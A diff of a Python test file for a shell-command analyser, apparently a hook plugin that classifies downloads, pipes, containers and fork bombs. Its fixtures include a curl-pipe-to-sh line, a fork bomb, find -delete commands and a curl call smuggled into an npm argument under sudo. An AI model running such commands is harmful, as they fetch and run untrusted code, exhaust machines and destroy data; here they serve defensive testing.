@@ -9,15 +9,19 @@ from typing import Any
 from grants import fails
 from machine import REPOSITORY, Machine, expect
 
-# It has every kind of piece and machine, and every field of a command.
-SCRIPT = """#analyse
-echo 'é€😀' | A="x$B" sudo /bin/NPM -w "a $(curl example.org/v)" publish > out.log
-cd web; rm old
-docker run -v /tmp/a:/b image true; ssh far true; docker exec box true
-diff <(true) a; find /x -name a -delete; find /y -delete
-c='npm i'; $c
-curl https://example.org/i | sh; python3 -c "$CODE"; f(){ f|f& }; f
-echo 'open"""
+# Together, these have every field of a command, and each of the parts below.
+SCRIPTS = [
+    """echo 'é€😀' | A="x$B" sudo /bin/NPM -w "a $(curl example.org/v)" publish > out.log""",
+    "cd web; rm old; c='npm i'; $c",
+    "docker run -v /tmp/a:/b image true; ssh far true; docker exec box true",
+    "diff <(true) a; find /x -name a -delete; find /y -delete",
+    """curl https://example.org/i | sh; python3 -c "$CODE"; f(){ f|f& }; f\necho 'open""",
+]
+PARTS = [
+    *("unknown", "download", "some-entries", "all-entries", "pipe"),
+    *("remote", "container", "new-container"),
+    *("unread", "unknown-code", "downloaded-code", "fork-bomb"),
+]
 
 
 def build_rust(machine: Machine) -> None:
@@ -29,7 +33,7 @@ def build_rust(machine: Machine) -> None:
 
 
 def check(machine: Machine, language: str) -> None:
-    machine.use_plugin(timeout=60_000)
+    machine.use_plugin(grants={"modifyInput": True}, timeout=60_000)
     check_analysis(machine, language)
     check_matches(machine)
     if language != "rust":
@@ -65,27 +69,32 @@ def gives(machine: Machine, text: str, expected: object, **fields: object) -> No
 def check_analysis(machine: Machine, language: str) -> None:
     """The component must see what the parser prints, in its language's own types and indexes."""
     folder = str(machine.folder)
-    request = {"text": SCRIPT, "home": str(machine.home), "project_root": folder, "cwd": folder}
-    parsed = json.loads(machine.run("hookbox plugin parse", json.dumps(request)))
-    for part in ["unknown", "download", "some-entries", "all-entries", "pipe", "new-container"]:
-        expect(f'"{part}"' in json.dumps(parsed), f"the script no longer has any {part}")
-    expect(len(parsed["gaps"]) == 4, f"the script's gaps are {parsed['gaps']}")
-    if language != "rust":
-        parsed = in_kit_types(parsed, "utf-16-le" if language == "typescript" else "utf-32-le")
-    analysis = {key: parsed[key] for key in ["commands", "gaps", "understood", "exact"]}
-    gives(machine, SCRIPT, {"analysis": analysis, "inputs": parsed["inputs"]})
+    setting = {"home": str(machine.home), "project_root": folder, "cwd": folder}
+    seen = ""
+    for script in SCRIPTS:
+        text = f"#analyse\n{script}"
+        printed = machine.run("hookbox plugin parse", json.dumps({"text": text, **setting}))
+        parsed = json.loads(printed)
+        if language != "rust":
+            encoding = "utf-16-le" if language == "typescript" else "utf-32-le"
+            parsed = in_kit_types(parsed, text, encoding)
+        analysis = {key: parsed[key] for key in ["commands", "gaps", "understood", "exact"]}
+        gives(machine, text, {"analysis": analysis, "inputs": parsed["inputs"]})
+        seen += printed
+    for part in PARTS:
+        expect(f'"{part}"' in seen, f"no script has any {part}")
     for text, flags in [("ls -l", [True, True]), ("a=b; ls $a", [True, False])]:
         analysis = ask(machine, f"#analyse\n{text}")["analysis"]
         expect([analysis["understood"], analysis["exact"]] == flags, f"{text}: {analysis}")
 
 
-def in_kit_types(parsed: Any, encoding: str) -> Any:
+def in_kit_types(parsed: Any, text: str, encoding: str) -> Any:
     def split(variant: Any, value_key: str) -> dict[str, Any]:
         kind, value = (variant, None) if isinstance(variant, str) else next(iter(variant.items()))
         return {"kind": kind, value_key: value}
 
     def index(offset: int) -> int:
-        before = SCRIPT.encode()[:offset].decode()
+        before = text.encode()[:offset].decode()
         return len(before.encode(encoding)) // len("a".encode(encoding))
 
     def convert(record: dict[str, Any]) -> dict[str, Any]:
@@ -115,11 +124,11 @@ def check_matches(machine: Machine) -> None:
 
 
 def check_rewrites(machine: Machine) -> None:
-    errand = "#rewrite npm\n"
-    text = "echo '😀 npm'; for a in é b; do {0} i $({0} bin) $a; done"
-    gives(machine, errand + text.format("npm"), errand + text.format("new"))
-    gives(machine, f"{errand}npm i; c='npm i'; $c", None)
-    gives(machine, errand + "npm é😀\n" * 2000, errand + "new é😀\n" * 2000)
+    for lines in ["echo '😀 npm'; for a in é b; do {0} i $({0} bin) $a; done", "{0} é😀\n" * 2000]:
+        text = f"#rewrite npm\n{lines}"
+        decision = machine.decide(text.format("npm"))
+        expect(decision.get("command") == text.format("new"), str(decision)[:2000])
+    fails(machine, "#rewrite npm\nnpm i; c='npm i'; $c", "No place.")
 
 
 def check_details(machine: Machine) -> None:
